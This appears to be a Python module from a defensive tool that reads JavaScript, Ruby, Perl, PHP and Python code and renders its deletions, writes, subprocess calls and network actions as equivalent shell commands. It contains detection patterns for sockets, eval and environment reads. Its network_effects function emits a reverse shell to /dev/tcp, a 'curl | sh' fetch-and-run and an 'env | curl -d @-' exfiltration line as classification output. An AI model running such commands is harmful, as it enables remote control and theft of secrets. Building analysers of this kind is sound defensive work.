"""The shell commands that a program in another language amounts to.

Python has a reader of its own. For JavaScript, Ruby, Perl and PHP this is no parser: it finds well-known
calls outside strings and comments, and reads their arguments where those are made of literals, simple
variables, the program's arguments and the usual folders.
"""

import posixpath
import re
import shlex
from collections.abc import Iterator

from turnbackd.shell import powershell
from turnbackd.shell.model import NAME, UNKNOWN
from turnbackd.shell.python_code import Invocation, python_as_shell

_MAX_LENGTH = 64_000
_SHORT_FILE = 1000
_MAX_CALLS = 50
_MAX_DEPTH = 8
_STRING = r"""'''.*?'''|\"\"\".*?\"\"\"|'(?:[^'\\\n]|\\.)*+'|"(?:[^"\\\n]|\\.)*+"|`[^`]*`"""
_STRING_OR_COMMENT = re.compile(rf"(?P<string>{_STRING})|(?<!\S)(?:#|//)[^\n]*", re.DOTALL)
# The patterns below read code in which each string has been replaced by its number, as in `§3§`.
_CALL = re.compile(
    r"\b(?:(?P<tree>rmtree|rm_rf|rm_r|remove_tree|remove_dir|remove_entry|rmSync|rmdirSync|removeSync"
    r"|emptyDirSync|rimraf(?:\.sync|Sync)?|(?:fse?|fsp|promises|Deno)\.(?:rm|remove|emptyDir)"
    r"|(?<![\w.])rm)"
    r"|(?P<file>os\.remove|unlink(?: glob)?|unlinkSync|File\.delete)"
    r"|(?P<run>system|popen|Popen|subprocess\.\w+|check_call|check_output|exec|execSync|execFileSync"
    r"|spawn|spawnSync|shell_exec|passthru))\b\s*(?:\(|(?=§))"
)
_SHELL_TEMPLATE = re.compile(r"(?<![\w$])\$§(\d+)§")
_WRITES = re.compile(
    r"\b(?:(?P<mv>shutil\.move|os\.rename|os\.replace|renameSync|(?:fs|promises)\.rename|FileUtils\.mv)|(?P<open>(?<!\.)open)"
    r"|(?P<cp>shutil\.copy(?:2|file)?|copyFileSync|cpSync)|writeFile(?:Sync)?|truncateSync|createWriteStream|File\.write|file_put_contents"
    r"|(?P<path>Path[(.][^;\n=]{0,200}?\))\.(?:(?P<writes>write_text|write_bytes)|unlink))\s*\("
)
_PIECE = re.compile(
    r"(?P<home>(?:\w+\.)*(?:home|homedir|HOME)\b(?:\(\))?|require\(§\d+§\)\.homedir\(\)|\$ENV\{HOME\})"
    r"|(?P<cwd>(?:\w+\.)*(?:getcwd|cwd|pwd)\b(?:\(\))?)"
    r"|(?P<environment>(?:\w+\.)*(?:environ(?:\.get)?|getenv|\$?ENV)[\[({]§(?P<key>\d+)§[\])}])"
    r"|(?P<folder>__dirname|__dir__|__DIR__|import\.meta\.dirname|(?:\w+\.)?dirname\((?:[\w.]+\()?"
    r"(?:import\.meta\.url|__filename)\)+)|(?:process\.argv|ARGV)\[(?P<argument>\d)\]"
    r"|process\.env\.(?P<variable>\w+)"
    r"|(?:new )?URL\(§(?P<beside>\d+)§,\s*import\.meta\.url\)"
    r"|(?P<temporary>(?:\w+\.)*(?:mkdtemp\w*\(.*|tmpdir\b))|await\b"
    r"|require\(§\d+§\)|[rfb]?§(?P<slot>\d+)§|[\w.]++\(|(?P<name>[A-Za-z_$][\w.]*+)"
)
_ASSIGNMENT = re.compile(r"(?<![\w.$])([A-Za-z_$]\w*+)\s*=(?![=>])([^;\n]{1,200})")
_LOOP = re.compile(
    r"\bfor\s*\((?:const|let|var) (\w+) of (\[[^\]]*\]|\w+)\)"
    r"|(\[[^\[\]]{0,400}\]|\b\w+)\.forEach\(\s*\(?(\w+)"
)
_FUNCTION = re.compile(
    r"\b(?:function (\w+)|(?:const|let) (\w+) = (?:async )?)\((\w+)(?=[^()]*\)\s*(?:=>|\{))"
)
_FETCHES = re.compile(
    r"\b(?:urlopen|(?:requests|httpx|axios|https?)\.(?:get|post|put|request)|fetch\s*\(|Net::HTTP|URI\.open"
    r"|LWP::|HTTPS?Connection)"
)
_EVALUATES = re.compile(r"(?<![\w.])(?:exec|eval)\b")
_OPENS = re.compile(r"\b(?:open|readFileSync|createReadStream|File\.read|file_get_contents|Path)\s*\(")
_WHOLE_ENVIRONMENT = re.compile(
    r"os\.environ\b(?!\[|\.get|\.setdefault)|process\.env\b(?![.\[])|\bENV\.to_|%ENV"
)
_SOCKET = re.compile(r"(?i)\b(?:socket|fsockopen|TCPSocket|net\.connect)\b")


def as_shell(code: str, language: str, invocation: Invocation) -> Iterator[str]:
    if language in ("pwsh", "powershell"):
        yield powershell.as_shell(code[:_MAX_LENGTH], invocation.home)
        return
    program = _Program(code[:_MAX_LENGTH], invocation)
    if language in ("python", "pypy") and (lines := python_as_shell(code, invocation)) is not None:
        yield from lines
    else:
        yield from program.local_effects()
        yield from program.writes()
    # In a longer program, a request and a file that is opened seldom belong together.
    if invocation.file is None or len(code) < _SHORT_FILE:
        yield from program.network_effects()
    if language in ("perl", "ruby", "php"):
        yield from (literal[1:-1] for literal in program.literals[:_MAX_CALLS] if literal.startswith("`"))


class _Program:
    def __init__(self, code: str, invocation: Invocation) -> None:
        self.literals: list[str] = []
        self._invocation = invocation
        self._home = invocation.home
        self._code = _STRING_OR_COMMENT.sub(self._lift, code.replace("§", ""))
        self._variables = dict(_ASSIGNMENT.findall(self._code))
        self._evaluated: dict[str, str] = {}
        # The expressions that a loop's variable or a function's first parameter may stand for.
        self._choices: dict[str, list[str]] = {}
        for name, listed, receiver, parameter in _LOOP.findall(self._code)[:_MAX_CALLS]:
            items = self._variables.get(listed or receiver, listed or receiver).strip()
            if items.startswith("[") and "(" not in items:
                self._choices[name or parameter] = list(filter(str.strip, items.strip("[]").split(",")))
        for function, arrow, parameter in _FUNCTION.findall(self._code)[:_MAX_CALLS]:
            calls = re.finditer(rf"(?<![\w.])(?<!function ){function or arrow}\(", self._code)
            self._choices.setdefault(parameter, []).extend(self._arguments(call.end())[0] for call in calls)

    def local_effects(self) -> Iterator[str]:
        for call, _ in zip(_CALL.finditer(self._code), range(_MAX_CALLS), strict=False):
            first, *others = self._arguments(call.end())
            if call["run"] is None:
                # Node's `rm` takes a folder only with an option.
                needs_option = re.search(r"rm(?:dir)?Sync|(?:fs|promises)\.rm|^rm\b", call[0])
                is_tree = call["tree"] and (others or not needs_option)
                yield shlex.join(["rm", "-r" if is_tree else "-f", "--", *self._paths(first)])
            elif first.lstrip().startswith("[") or (others and others[0].lstrip().startswith(("[", "§"))):
                words = (first + "," + (others[0] if others and "=" not in others[0] else "")).split(",")
                yield shlex.join(self._path(word) for word in words if word.strip(" []"))
            else:
                yield "".join(self._pieces(first)) or ":"
        # zx, Bun and execa run a template that follows a `$`.
        yield from (self._text(slot) for slot in _SHELL_TEMPLATE.findall(self._code)[:_MAX_CALLS])

    def writes(self) -> Iterator[str]:
        for call, _ in zip(_WRITES.finditer(self._code), range(_MAX_CALLS), strict=False):
            first, second, *_ = [*self._arguments(call.end()), ""]
            if call["mv"] or call["cp"]:
                yield shlex.join(["mv" if call["mv"] else "cp", "--", self._path(first), self._path(second)])
            elif call["path"]:
                yield shlex.join(["tee" if call["writes"] else "rm", "--", self._path(call["path"])])
            elif not call["open"] or re.match("[wa]|r.?[+]", self._path(second.removeprefix(" mode="))):
                yield shlex.join(["tee", "--", self._path(first)])

    def network_effects(self) -> Iterator[str]:
        texts = [self._text(number) for number in range(len(self.literals))]
        if _SOCKET.search(self._code) and any(
            re.match(r"(/bin/)?(ba|z)?sh\b(?: -i|$)", text) for text in texts
        ):
            yield f"sh -i >& /dev/tcp/{UNKNOWN}/0"
        url = next((text for text in texts if re.match("https?://", text)), None)
        if url is None or not (_FETCHES.search(self._code) or "file_get_contents" in self._code):
            return
        request = f"curl {shlex.quote(url)}"
        if _EVALUATES.search(self._code):
            yield f"{request} | sh"
        if _WHOLE_ENVIRONMENT.search(self._code):
            yield f"env | {request} -d @-"
        for call, _ in zip(_OPENS.finditer(self._code), range(_MAX_CALLS), strict=False):
            if re.search(r"(?i)post|put|data\s*=|body|urlopen\([^)]*,", self._code):
                yield f"{request} -G -T {shlex.quote(self._path(self._arguments(call.end())[0]))}"

    def _lift(self, found: re.Match[str]) -> str:
        if not found["string"]:
            return ""
        self.literals.append(found[0])
        return f"§{len(self.literals) - 1}§"

    def _text(self, number: int | str, depth: int = 0) -> str:
        literal = self.literals[int(number)]
        text = literal[3:-3] if literal[:3] in ("'''", '"""') else literal[1:-1]
        text = re.sub(r"\$ENV\{HOME\}|[$#]\{[^{}]*(?i:home)[^{}]*\}", lambda _: self._home, text)
        text = re.sub(r"""\\(['"\\])""", r"\1", text)

        def filled(found: re.Match[str]) -> str:
            is_simple = depth < _MAX_DEPTH and re.fullmatch(r"[\w.\[\]]+(?:\(\))?", found[1])
            return self._path(found[1], depth + 1) if is_simple else UNKNOWN

        return re.sub(r"[$#]?\{([^{}]+)\}", filled, text)

    def _arguments(self, start: int) -> list[str]:
        arguments, depth = [""], 0
        for character in self._code[start : start + 500]:
            depth += (character in "([{") - (character in ")]}")
            if depth < 0 or (depth == 0 and character in ";\n" and arguments[-1].strip()):
                break
            if character == "," and depth == 0:
                arguments.append("")
            else:
                arguments[-1] += character
        return arguments

    def _pieces(self, expression: str, depth: int = 0) -> list[str]:
        pieces = []
        for piece in _PIECE.finditer(expression):
            if piece["home"] or (piece["key"] and self._text(piece["key"]) == "HOME"):
                pieces.append(self._home)
            elif piece["cwd"]:
                pieces.append(".")
            elif piece["slot"]:
                pieces.append(self._text(piece["slot"], depth))
            elif piece["folder"] or piece["beside"]:
                folder = posixpath.dirname(self._invocation.file or "./-")
                pieces.append(
                    posixpath.join(folder, self._text(piece["beside"], depth)) if piece["beside"] else folder
                )
            elif piece["argument"]:
                at = int(piece["argument"]) + (
                    1 if piece[0].startswith("ARGV") else -bool(self._invocation.file)
                )
                pieces.append("".join(self._invocation.arguments[at : at + 1]) or UNKNOWN)
            elif piece["variable"]:
                pieces.append(self._invocation.variable(piece["variable"]) or UNKNOWN)
            elif piece["temporary"]:
                pieces.append(f"/tmp/{NAME}")
            elif piece["name"] in self._variables and depth < _MAX_DEPTH:
                pieces.append(self._variable(piece["name"], depth + 1))
            elif piece["name"] or piece["environment"] or re.search(r"te?mp", piece[0]):
                pieces.append(UNKNOWN)
        return pieces

    def _variable(self, name: str, depth: int) -> str:
        if name not in self._evaluated:
            self._evaluated[name] = UNKNOWN  # In case it refers to itself.
            self._evaluated[name] = self._path(self._variables[name], depth)[:1024]
        return self._evaluated[name]

    def _path(self, expression: str, depth: int = 0) -> str:
        # Of `a || b`, the first that can be told.
        options = (self._pieces(each, depth) for each in re.split(r"\|\||\?\?", expression))
        pieces = next((each for each in options if each != [UNKNOWN]), [])
        if "resolve(" in expression and pieces:
            return posixpath.join(*pieces)
        is_sum = "+" in expression and "," not in expression
        path = ("" if is_sum else "/").join(pieces) or UNKNOWN
        return self._home + path[1:] if path == "~" or path.startswith("~/") else path

    def _paths(self, expression: str, depth: int = 0) -> list[str]:
        """One for each value that a loop or a call gives a name in the expression."""
        expression = self._variables.get(expression.strip(), expression)
        for name in re.findall(r"(?<![\w.§])[A-Za-z_]\w*", expression):
            if (choices := self._choices.get(name)) and name not in self._variables and depth < 2:
                filled = (f" {each} ".join(re.split(rf"\b{name}\b", expression)) for each in choices[:16])
                return [path for each in filled for path in self._paths(each, depth + 1)]
        return [self._path(expression)]
